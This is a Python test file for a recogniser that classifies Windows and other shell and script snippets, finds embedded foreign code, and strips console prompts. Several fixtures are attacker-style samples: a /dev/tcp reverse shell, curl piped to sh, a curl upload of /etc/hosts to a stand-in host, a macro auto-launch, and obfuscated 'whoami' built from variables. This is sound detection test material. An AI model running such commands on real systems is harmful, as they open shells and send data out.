import pytest

from whyflag.text.recognition.language import (
    WINDOWS_LANGUAGES,
    behind_false_mark,
    recognise,
    without_prompts,
)

PADDING = "".join(f"Get-Item C:\\Data\\d{n} | Measure-Object Length -Sum\n" for n in range(200))

WINDOWS = {
    "powershell": [
        "Get-Date",
        "$a.Length",
        "$api::GetTickCount()",
        "1..3 | % { $_ * 2 }",
        "gci | ? Length -gt 5 | select -First 1",
        "ls",
        "Load-Thing -Name a",
        "Mock -CommandName Get-Thing",
        "thing a | Should -Be 1",
        "Hyper-V\\Start-VM a",
        "task default -depends Build",
        "$a = 1\nif ($IsLinux) { chmod 755 $a }",
        "net start Spooler\nexit",
        "@{ ModuleVersion = '1.0' }",
        "class Car { [string]$Make }",
        "&('Ge'+'t-Date')",
        "gh pr list | Out-String",
        "powershell.exe -c Get-Date",
        "reg query HKLM\\Software; $x = Get-Date",
        "Add-Type @'\nusing System;\npublic class A { }\n'@",
        '$query = "\nSELECT a FROM b\n"',
        "# sudo rm -rf /tmp/a\nWrite-Host 'python -c 1; crontab -r'",
        '$page = @"\n<html><script>var a = 1;</script>\n"@',
    ],
    "command-line": [
        "calc",
        "System",
        "notepad x.txt",
        "git status",
        "7z a a.7z C:\\Data",
        "ssh host.example",
        "svchost.exe -k netsvcs",
        '"C:\\Program Files\\App\\app.exe" /quiet',
        "\\??\\C:\\Windows\\system32\\conhost.exe 0xffffffff",
        "\\SystemRoot\\System32\\smss.exe",
        "%windir%\\system32\\a.exe",
        "del /q a.txt",
        "frobnicate /quiet",
        "C:\\tools\\tool>out.txt",
        "python.exe tool.py -c settings.ini",
    ],
    "batch": [
        "@echo off\r\ndir",
        "cls\nset a=who\nset b=ami\n%a%%b%",
        "cd work\nif exist a.txt goto done\n:done",
        "@echo off\nrem sudo is not needed\necho import os",
    ],
}
OTHERS = {
    "Bash": [
        "#!/bin/sh\nls -l",
        "crontab -l",
        "curl -F 'a=@/etc/hosts' -F 'b=1' example.net",
        "ssh host.example 'uptime'",
        "history -c",
        "kill -9 $(pidof sleep)",
        "cat a.txt > /dev/null",
        "tar czf - /home | wc -c",
        "sh -i < /dev/tcp/192.0.2.1/1",
        "curl -s https://example.net/a | sh",
        "update-alternatives --list editor",
    ],
    "VBScript": [
        "Dim shell\nSet shell = Nothing",
        "' it's a note\nSet a = CreateObject(\"A.B\")\n' Get-Date",
    ],
    "VBA": ['Sub AutoOpen()\n  Shell "cmd.exe /c calc"\nEnd Sub'],
    "JavaScript": ["// a\nrequire('os')", 'var a = new ActiveXObject("A.B"); a.Run("powershell Get-Date");'],
    "Python": ["import os\nprint(os.name)"],
    "Perl": ["use strict;\nmy $a = 1;\n$a = 2;"],
    "PHP": ["<?php $a = 1; ?>"],
    "C#": ["using System;\npublic class A { }"],
    "HTML": ["<html><hta:application/><script>a()</script></html>"],
    "XML": ['<?xml version="1.0"?><a/>'],
    "SQL": ["SELECT name FROM users"],
    "unknown": [
        "Start the server and then tell me.",
        "frobnicate -x 3",
        "aGVsbG8gd29ybGQ=",
        "ls\nfrobnicate",
        "systemd-run",
        "frobnicate -s /usr/bin/a -d /none",
        "return self.name",
        "sc = sc & 1",
        "#!/usr/bin/awk -f\n$a = 1",
    ],
}


def cases(table):
    return [(text, language) for language, texts in table.items() for text in texts]


def foreign(text):
    return [name for name, _ in recognise(text).foreign]


@pytest.mark.parametrize(("text", "language"), cases(WINDOWS))
def test_a_windows_text_is_recognised(text, language):
    assert (recognise(text).language, foreign(text)) == (language, [])


@pytest.mark.parametrize(("text", "language"), cases(OTHERS))
def test_another_language_is_named(text, language):
    assert recognise(text).language == language


@pytest.mark.parametrize(
    ("text", "command_line"),
    [
        ("Get-Date\nwhoami", ""),
        ("whoami /all\nGet-Date", "whoami /all"),
        ("@echo off\ndir", "@echo off\ndir"),
        ('notepad "a b"', 'notepad "a b"'),
        ('notepad "$(whoami /all)" %TEMP%', ""),
        ("update -noni -e AAAA", "update -noni -e AAAA"),
    ],
)
def test_the_part_that_windows_splits_is_measured(text, command_line):
    assert text[: recognise(text).command_line_length] == command_line


@pytest.mark.parametrize(
    ("before", "code", "language"),
    [
        ("cmd /c ", "py -u -c 1", "Python"),
        ('cmd /c "', 'node -e 1"', "JavaScript"),
        ("", "wsl.exe ls", "Bash"),
        ("mshta ", "vbscript:close", "VBScript"),
        ('$a = 1\n& "C:\\Python\\', 'python.exe" -c $a', "Python"),
        ("@if (1==0) @end /*\ncscript //e:jscript %0\n*/\n", "var a = 1;", "JavaScript"),
        (PADDING, "crontab -l", "Bash"),
        (PADDING, "set a=who\n%a%ami", "batch"),
        (PADDING, "chmod +x a; ./a", "Bash"),
        ("@echo off\n" + "dir\n" * 2000, "Get-Date", "powershell"),
        ('set a=1\necho "$', '(whoami /all)"', "powershell"),
        ("", "python " + "-u " * 30 + "-c 1", "Python"),
        ("$a = 1\nStart-Process ", "python -ArgumentList '-c', $a", "Python"),
        ("", "C:\\tools>frobnicate now", "unknown"),
        ("Get-Date\n<# cut\n", "crontab -l", "Bash"),
    ],
    ids=lambda value: value[:20],
)
def test_foreign_code_is_found_with_its_place(before, code, language):
    found = recognise(before + code)
    assert (found.language in WINDOWS_LANGUAGES, found.foreign) == (True, [(language, len(before))])


@pytest.mark.parametrize(
    "prompt",
    [
        "PS C:\\Users\\a> ",
        "PS> ",
        "[pc7]: PS C:\\Program Files (x86)> ",
        "C:\\Windows\\system32>",
        "CommandLine: ",
        "\tProcess Command Line:\t",
        "\tHostApplication=",
    ],
)
def test_a_prompt_is_blanked_on_any_line(prompt):
    line = " " * len(prompt) + "whoami /all\r\n"
    assert without_prompts(f"{prompt}whoami /all\r\n" * 2) == line * 2
    assert without_prompts(f"Get-Date\n{prompt}whoami /all\r\n") == "Get-Date\n" + line


@pytest.mark.parametrize(
    ("text", "words"),
    [
        ("PS> if ($a) {\n>> whoami\n>> }", ["if", "($a)", "{", "whoami", "}"]),
        ("D:\\work\\new>whoami /all", ["whoami", "/all"]),
        ("```powershell\nGet-Date\n```", ["Get-Date"]),
        (r'"cmdline": "reg query \"HKCU\\A\" \u0026 whoami",', ["reg", "query", '"HKCU\\A"', "&", "whoami"]),
    ],
)
def test_only_the_pasted_command_is_left(text, words):
    left = without_prompts(text)
    assert (left.split(), len(left)) == (words, len(text))


@pytest.mark.parametrize(
    "text",
    [
        "C:\\Windows\\System32\\whoami>calc",
        "C:\\Windows\\System32\\wevtutil el>nul",
        "C:\\tools\\a.exe>out.txt",
        "C:\\tools\\tool list>calc",
        "PS C:\\;whoami> a",
        "PS C:\\$(whoami)> a",
        "@echo off\nC:\\tools\\tool>calc",
        "@echo off\n>> log.txt whoami",
        "<#\nPS C:\\> Get-Date\n#>\nGet-Date",
        "$a = @{\n  CommandLine='calc'\n}",
    ],
)
def test_code_is_not_taken_for_a_prompt(text):
    assert without_prompts(text) == text


@pytest.mark.parametrize("encoding", ["utf-16", "cp1252"])
@pytest.mark.parametrize("mark", [b"\xff\xfe", b"\xfe\xff"])
def test_a_batch_file_is_found_behind_a_false_mark(mark, encoding):
    batch = "&cls\r\nset a=who\r\n%a%ami \r\n"
    assert behind_false_mark((mark + batch.encode()).decode(encoding)) == batch


@pytest.mark.parametrize(
    "text", ["上午不下雨。我们去公园散步。", "汉字\r\nGet-Date", "Get-Date", "ÿþG\0e\0t\0", ""]
)
def test_other_texts_have_no_false_mark(text):
    assert behind_false_mark(text) is None
